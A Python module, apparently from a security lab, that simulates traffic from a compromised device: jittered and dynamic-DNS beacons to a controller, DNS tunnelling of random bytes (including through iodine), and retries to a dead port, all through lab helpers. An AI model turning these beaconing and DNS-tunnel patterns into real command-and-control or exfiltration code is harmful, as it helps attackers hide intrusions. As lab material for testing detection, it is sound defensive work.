"""What a device that has been taken over sends. Each runs on that device, inside the lab."""

import socket
import time
from contextlib import ExitStack

from lab import names, services
from lab.attacks import Run
from lab.network import GATEWAY, stop

JITTER_SECONDS = 6
TXT = 16


def jittered_beacon(run: Run) -> None:
    """Looks its controller up and calls it, late by a random time, and misses one call in ten."""
    for _ in run.steps:
        time.sleep(run.chance.uniform(0, JITTER_SECONDS))
        if run.chance.random() > 0.1:
            services.look_up(run.network.addresses[GATEWAY], names.CONTROLLER_NAME)
            services.download(run.target, run.size, names.CONTROLLER_NAME)


def dynamic_beacon(run: Run) -> None:
    """Calls a controller that has a dynamic DNS name."""
    for _ in run.steps:
        services.look_up(run.network.addresses[GATEWAY], names.DYNAMIC_NAME)
        services.download(run.target, run.size, names.DYNAMIC_NAME)


def inside_beacon(run: Run) -> None:
    """Calls a controller on the site's own network."""
    for _ in run.steps:
        services.download(run.target, run.size, run.target[0])


def bare_tunnel(run: Run) -> None:
    """Sends random bytes straight to a name server, as names with no domain."""
    for _ in run.steps:
        services.look_up(run.target[0], f"lab.{run.chance.randbytes(run.size).hex()}", TXT)


def dead_controller(run: Run) -> None:
    """Keeps trying a port on which nothing listens."""
    for _ in run.steps:
        with socket.socket() as attempt:
            attempt.settimeout(1)
            attempt.connect_ex(run.target)


def dns_tunnel(run: Run) -> None:
    """Sends random bytes out through iodine."""
    with ExitStack() as tunnel:
        for end in names.open_tunnel(run.network, run.user):
            tunnel.callback(stop, end)
        sender = tunnel.enter_context(socket.socket(type=socket.SOCK_DGRAM))
        for _ in run.steps:
            sender.sendto(run.chance.randbytes(run.size), (names.TUNNEL_END, 9))
